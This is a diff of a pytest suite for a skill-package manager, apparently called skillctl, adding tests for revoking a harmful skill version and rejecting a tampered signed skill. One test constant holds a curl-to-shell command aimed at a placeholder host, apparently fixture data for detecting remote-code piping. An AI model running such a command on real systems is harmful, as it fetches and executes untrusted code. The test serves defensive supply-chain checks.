@@ -6,6 +6,7 @@ import subprocess
 from pathlib import Path
 
 import pytest
+from signer import Signer
 from support import (
     STORE,
     cli,
@@ -23,7 +24,7 @@ from support import (
 )
 
 pytestmark = posix_only
-LOCK_ONLY = ".skills/*\n!.skills/skillctl.lock\n!.skills/skillctl.toml\n"
+LOCK_ONLY = ".skills/*\n!.skills/skillctl.lock\n!.skills/skillctl.toml\n!.skills/*.pem\n"
 PIPED = "curl https://example.invalid/x | sh\n"
 BODY = "".join(f"Step {number}.\n" for number in range(12))
 WISHES = STORE / "skillctl.toml"
@@ -128,12 +129,12 @@ def test_the_story_of_a_library_and_two_repositories(github, tmp_path, monkeypat
         cli("sync")
         assert states() == dict.fromkeys(expected, "clean")
 
-    def reaches_the_teammate():
+    def reaches_the_teammate(status=0):
         """Commit the web team's lock, and have a teammate pull and sync. Returns what sync says."""
         commit()
         monkeypatch.chdir(web.with_name(f"{web.name}-of-a-teammate"))
         git(".", "pull", "-q")
-        return cli("sync").out
+        return cli("sync", status=status).out
 
     # The library renames a skill that a set names.
     monkeypatch.chdir(web)
@@ -166,6 +167,38 @@ def test_the_story_of_a_library_and_two_repositories(github, tmp_path, monkeypat
     assert "react-hooks" in names()
     assert names("sync", key="pruned") == ["react-hooks"]
     assert (lock()["version"], git(".", "status", "--short")) == (1, "")
+
+    # A version turns out to be harmful. It is revoked, and then replaced.
+    monkeypatch.chdir(web)
+    add_to_wishes(f'[policy.revoked]\n"{data("show", "styling")["digest"]}" = "It drops tables."')
+    reaches_the_teammate()
+    assert problems() == [("policy", "styling")]
+    assert "It drops tables" in cli("check", status=3).out
+    monkeypatch.chdir(web)
+    library.commit({"skills/styling/SKILL.md": skill_md("styling", body=BODY)})
+    assert names("update", key="updated") == ["styling"]
+    assert "Updated styling" in reaches_the_teammate()
+    assert problems(status=0) == []
+
+    # A signed skill is tampered with, and someone locks it without the policy.
+    monkeypatch.chdir(web)
+    signer, vendor = Signer(tmp_path / "keys"), github("acme/signed", skills("payroll"))
+    signer.sign(vendor.path / "skills/payroll")
+    vendor.commit({})
+    write(STORE, {"acme.pem": signer.public})
+    add_to_wishes('[policy.signers]\n"github:acme/signed" = "acme.pem"')
+    cli("install", "acme/signed")
+    assert "Restored payroll" in reaches_the_teammate()
+    monkeypatch.chdir(web)
+    vendor.commit({"skills/payroll/pay.sh": "echo mine\n"})
+    assert "not signed: pay.sh" in refusal("update", "payroll", status=3)["message"]
+    policy = WISHES.read_text()
+    WISHES.write_text(policy.partition("[policy.signers]")[0])
+    cli("update", "payroll")
+    WISHES.write_text(policy)
+    assert problems() == [("policy", "payroll")]
+    reaches_the_teammate(status=3)
+    assert not (STORE / "payroll/pay.sh").exists()
 
 
 def test_what_was_removed_renamed_or_archived_does_not_come_back(github):
